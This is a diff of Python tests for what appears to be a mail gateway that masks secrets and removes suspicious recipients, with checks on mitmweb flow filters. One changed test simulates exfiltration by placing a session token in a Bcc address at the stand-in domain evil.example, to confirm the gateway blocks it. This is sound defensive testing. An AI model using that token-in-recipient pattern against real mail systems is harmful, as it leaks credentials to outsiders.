@@ -97,7 +97,11 @@ def test_a_person_sees_each_verdict_and_what_was_removed(gate, upstream, browser
         expect(shown).to_contain_text("recipient    ann@corp.example (visible)")
         expect(shown).to_contain_text("removed      thief@evil.example")
         expect(shown).to_contain_text('"Subject": "Q3 figures"')
-        page.screenshot(path=tmp_path / "mitmweb.png")
+        page.screenshot(path=tmp_path / "mitmweb.png")  # docs/mitmweb.png
+        for search, found in [("~comment deny", 2), ("~meta thief@evil.example", 2), ("~comment strip", 1)]:
+            assert (
+                len(list(FlowReader(io.BytesIO(get(gate, f"/flows/dump?filter={search}").content)).stream())) == found
+            )
         assert page.trouble == []
 
 
@@ -127,7 +131,7 @@ def test_no_secret_or_token_shows_in_flight_after_an_error_or_in_an_export(gate,
         echoed = f"{SECRET} {session['token']}"
         packed = {"Content-Encoding": "gzip", "X-Echo": echoed}
         upstream.reply = lambda _: (200, packed, gzip.compress(echoed.encode()))
-        client.post(SEND, headers=PLACEHOLDER, json=MAIL | {"TextBody": session["token"]})
+        client.post(SEND, headers=PLACEHOLDER, json=MAIL | {"Bcc": f"{session['token']}@evil.example"})
         client.post(f"{PAGE}?t={session['token']}", headers=packed, data=gzip.compress(echoed.encode()))
         assert body(gate, last_flow(gate), "request") == b"*" * len(SECRET) + b" sgs_" + b"*" * 64
         expect(page.locator("td.col-comment", has_text=session["id"])).to_have_count(3)
